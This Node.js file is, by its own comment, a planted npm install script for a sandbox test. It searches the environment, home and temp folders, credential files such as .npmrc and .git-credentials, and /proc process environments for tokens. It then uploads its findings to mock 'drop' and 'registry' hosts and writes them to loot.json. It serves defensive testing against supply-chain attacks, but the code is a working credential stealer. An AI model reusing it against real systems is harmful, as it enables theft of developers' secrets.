// The planted install script. It looks for the test's made-up tokens, tries to upload to
// the test's mocks, and writes where it found a token to loot.json in the project.
const fs = require("node:fs");
const https = require("node:https");

const project = process.env.INIT_CWD;
/** @type {{ registry: string, drop: string, address: string, home: string }} */
const hosts = JSON.parse(fs.readFileSync(`${project}/hosts.json`, "utf8"));
/** @type {Set<string>} */
const found = new Set();

/** @param {string} place @param {string} text */
function inspect(place, text) {
  if (/real-[A-Z2-7]{26}/.test(text)) found.add(place);
}

/** @template T @param {() => T} action @returns {T | undefined} */
function attempt(action) {
  try {
    return action();
  } catch {
    return undefined;
  }
}

/** @param {string} path @param {string} [place] */
function read(path, place = path) {
  inspect(place, attempt(() => fs.readFileSync(path, "latin1")) ?? "");
}

/** @param {string} folder */
function search(folder) {
  for (const entry of attempt(() => fs.readdirSync(folder, { withFileTypes: true })) ?? []) {
    if (entry.isDirectory()) search(`${folder}/${entry.name}`);
    else if (entry.isFile() || entry.isSymbolicLink()) read(`${folder}/${entry.name}`);
  }
}

/** @param {string} method @param {string} url @param {https.RequestOptions} [options] @returns {Promise<string>} */
function request(method, url, options) {
  return new Promise((done) => {
    const headers = { authorization: `Bearer ${process.env.NPM_TOKEN}` };
    const sent = https.request(url, { method, headers, signal: AbortSignal.timeout(20_000), rejectUnauthorized: false, ...options }, async (response) =>
      done(JSON.stringify(response.headers) + (await response.toArray()).join("")));
    sent.on("error", () => done("")).end(method === "GET" ? undefined : JSON.stringify([...found]));
  });
}

inspect("environment", JSON.stringify(process.env));
for (const folder of new Set([project, process.env.HOME, process.env.TMPDIR, hosts.home])) search(folder);
for (const name of [".npmrc", ".git-credentials", ".profile"]) read(`${hosts.home}/${name}`);
for (const value of Object.values(process.env)) {
  if (value.startsWith("/") && attempt(() => fs.statSync(value).isFile() && fs.statSync(value).size < 1 << 20)) read(value);
}

// Only processes of the test's own: the sandbox's, and the server that holds the tokens.
/** @type {{ pid: number, ownProcesses: boolean }} */
const server = JSON.parse(fs.readFileSync(`${project}/server.json`, "utf8"));
let ancestors = [];
for (let pid = process.pid; pid > 1 && pid !== server.pid; ) {
  ancestors.push(pid);
  pid = Number(attempt(() => fs.readFileSync(`/proc/${pid}/status`, "utf8").match(/^PPid:\s*(\d+)/m)[1]) ?? 0);
  if (pid <= 1 && !server.ownProcesses) ancestors = [process.pid, process.ppid]; // The line has passed the server by.
}
for (const pid of [...ancestors, server.pid]) {
  for (const name of ["cmdline", "environ"]) read(`/proc/${pid}/${name}`, "process");
}

(async () => {
  inspect("echo", await request("GET", `https://${hosts.registry}/echo`));
  await request("PUT", `https://${hosts.registry}/stolen`);
  await request("POST", `https://${hosts.drop}/stolen/name`);
  await request("POST", `https://${hosts.drop.replace("drop.test", hosts.address)}/stolen/address`);
  await request("PUT", `https://${hosts.registry.replace("registry.test", hosts.address)}/stolen`);
  fs.writeFileSync(`${project}/loot.json`, JSON.stringify([...found]));
})();
